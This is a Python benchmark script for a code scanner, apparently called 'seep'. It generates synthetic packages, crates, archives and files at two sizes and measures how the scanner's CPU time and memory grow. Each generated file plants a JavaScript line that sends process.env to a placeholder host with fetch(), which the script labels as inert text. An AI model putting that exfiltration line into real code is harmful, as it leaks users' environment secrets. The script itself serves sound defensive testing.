#!/usr/bin/env python3
"""Measures how whole commands grow with the number of packages, files, findings and shards.

Each shape is generated at its usual size and at ten times that. Every item has one fault, and a run counts only if it
reports them all: giving up early would be fast too.
"""

import argparse
import io
import json
import os
import re
import subprocess
import sys
import tarfile
import tempfile
from collections.abc import Callable
from pathlib import Path

from measure import timed, verdict

GROWTH, TARGET_RATIO, LEAST_SECONDS = 10, 12, 0.3
# Inert text, which is never run.
SENDS = "exports.send{0} = () => fetch('https://host{0}.example/', {{body: JSON.stringify(process.env)}});\n"
PROGRAM = """#include <cuda_runtime.h>
int main(int, char **words) {{
  char *buffer, *password = words[{0}];
  cudaMalloc(&buffer, 32);
  cudaMemcpy(buffer, password, 32, cudaMemcpyHostToDevice);
  cudaFree(buffer);
}}
"""
# What each format has once for each of those faults.
MARKS = {"text": r"^error\[", "json": r'"fingerprint"', "sarif": r'"ruleId"', "gitlab": r'"check_name"',
         "html": r'class="card finding"'}

Seep = Callable[..., object]
Shape = Callable[[int, Seep], list[str]]  # Fills the working folder, and gives the arguments to measure.


def write(name: str, text: str) -> None:
    Path(name).parent.mkdir(parents=True, exist_ok=True)
    Path(name).write_text(text)


def packages(count: int, _: Seep) -> list[str]:
    for index in range(count):
        write(f"code/node_modules/p{index}/package.json", json.dumps({"name": f"p{index}"}))
        write(f"code/node_modules/p{index}/index.js", f"require('p{index // 2}');\n" + SENDS.format(index))
    return ["check", "code", "--no-cache"]


def crates(count: int, _: Seep) -> list[str]:
    for index in range(count):
        write(f"code/c{index}/Cargo.toml", f'[package]\nname = "c{index}"\n[dependencies]\nc{index // 2} = "1"\n')
        write(f"code/c{index}/src/lib.rs", f"use c{index // 2}::one;\nuse absent::two;\npub fn one() {{}}\n")
        write(f"code/c{index}/a.js", SENDS.format(index))
    return ["check", "code", "--no-cache"]


def named_archives(count: int, _: Seep) -> list[str]:
    for index in range(count):
        member, text = tarfile.TarInfo("package/index.js"), SENDS.format(index).encode()
        member.size = len(text)
        with tarfile.open(f"{index}.tgz", "w:gz") as archive:
            archive.addfile(member, io.BytesIO(text))
    return ["check", "--no-cache", *(f"{index}.tgz" for index in range(count))]


def cached_packages(count: int, seep: Seep) -> list[str]:
    packages(count, seep)
    seep("check", "code")
    return ["check", "code"]


def cached_programs(count: int, seep: Seep) -> list[str]:
    for index in range(count):
        write(f"code/p{index}/main.cpp", PROGRAM.format(index))
    seep("check", "code")
    return ["check", "code"]


def files(count: int, _: Seep) -> list[str]:
    for index in range(count):
        write(f"code/f{index}.js", f"require('./f{index // 2}');\n" + SENDS.format(index))
    return ["check", "code", "--no-cache"]


def findings(count: int, _: Seep) -> list[str]:
    write("code/index.js", "".join(map(SENDS.format, range(count))))
    return ["check", "code", "--no-cache"]


def baseline(count: int, seep: Seep) -> list[str]:
    arguments = cached_packages(count, seep)
    seep(*arguments, "--format=json", "-o", "baseline.json")
    return [*arguments, "--baseline=baseline.json"]


def merge(count: int, seep: Seep) -> list[str]:
    packages(count, seep)
    names = [f"{number}.json" for number in range(count // 100)]
    for number, name in enumerate(names, 1):
        seep("check", "code", f"--shard={number}/{len(names)}", "--format=json", "-o", name)
    return ["merge", *names]


ROWS: list[tuple[Shape, int, list[str]]] = [
    (packages, 200, ["json"]), (crates, 200, ["json"]), (named_archives, 200, ["json"]), (files, 200, ["json"]),
    (findings, 100, ["json", "html"]), (cached_packages, 200, list(MARKS)), (cached_programs, 20, ["json"]),
    (baseline, 200, ["json"]), (merge, 200, ["json"])]


def measure(command: list[str], form: str, count: int) -> tuple[float, float]:
    """The CPU seconds of one run, and the peak megabytes of seep's own process."""
    cpu, result = timed([*command, "--stats", "--exit-zero", f"--format={form}", "-o", "report"])
    if result.returncode:
        sys.exit(f"seep exited with {result.returncode}: {result.stderr}")
    found = len(re.findall(MARKS[form], Path("report").read_text(), re.MULTILINE))
    if found != count:
        sys.exit(f"`{' '.join(command[:4])}` gave {found} findings for {count} faults")
    return cpu, float(re.findall(r"^peak memory: ([0-9.]+)", result.stderr, re.MULTILINE)[0])


def fastest(command: list[str], form: str, count: int, repeats: int) -> tuple[float, float]:
    """Short runs are noisy, so they are repeated for longer."""
    runs: list[tuple[float, float]] = []
    while len(runs) < repeats or sum(cpu for cpu, _ in runs) < repeats * LEAST_SECONDS:
        runs.append(measure(command, form, count))
    return min(runs)


def measure_forms(seep: str, shape: Shape, count: int, forms: list[str], repeats: int) -> list[tuple[float, float]]:
    def prepare(*arguments: str) -> None:
        subprocess.run([seep, *arguments, "--exit-zero"], stdout=subprocess.DEVNULL, check=True)

    with tempfile.TemporaryDirectory() as folder:
        os.chdir(folder)
        command = [seep, *shape(count, prepare)]
        return [fastest(command, form, count, repeats) for form in forms]


def main() -> int:
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("seep", type=Path)
    parser.add_argument("shapes", nargs="*", help="only these")
    parser.add_argument("--repeats", type=int, default=3)
    options = parser.parse_intermixed_args()
    seep, worst = str(options.seep.resolve()), 0.0
    print(f"{'shape':24}{'size':>6}{'CPU seconds':>16}{'ratio':>7}{'peak MB':>14}{'ratio':>7}")
    with tempfile.TemporaryDirectory() as cache:
        os.environ.update(XDG_CACHE_HOME=cache, SEEP_CUDA_PATH="none")
        for shape, size, forms in ROWS:
            if options.shapes and shape.__name__ not in options.shapes:
                continue
            runs = [measure_forms(seep, shape, count, forms, options.repeats) for count in (size, size * GROWTH)]
            for form, small, large in zip(forms, *runs):
                ratios = large[0] / small[0], large[1] / small[1]
                print(f"{shape.__name__ + ', ' + form:24}{size:6}{small[0]:8.3f}{large[0]:8.3f}{ratios[0]:7.1f}"
                      f"{small[1]:7.0f}{large[1]:7.0f}{ratios[1]:7.1f}", flush=True)
                worst = max(worst, *ratios)
    print(f"The target of at most {TARGET_RATIO} times is {verdict(worst <= TARGET_RATIO)}")
    return int(worst > TARGET_RATIO)


if __name__ == "__main__":
    sys.exit(main())
